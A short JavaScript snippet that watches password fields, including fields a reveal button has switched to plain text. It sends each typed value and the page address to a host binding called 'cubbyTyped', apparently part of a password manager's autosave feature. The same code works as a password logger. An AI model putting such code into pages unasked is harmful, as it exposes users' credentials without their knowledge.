// Tells the server what each password field holds as it is typed, even once a button has revealed it, and where it is.
(() => {
  const secret = new WeakSet();
  const note = (event) => {
    const field = event.composedPath()[0];
    if (field.type === "password" || (field.type === "text" && getComputedStyle(field).webkitTextSecurity !== "none"))
      secret.add(field);
    if (event.type !== "input" || !secret.has(field)) return;
    // A frame that its parent has written has no address of its own.
    const address = location.protocol === "about:" ? self.origin : location.href;
    globalThis.cubbyTyped(JSON.stringify({ value: field.value, address }));
  };
  addEventListener("focusin", note, true);
  addEventListener("input", note, true);
})();
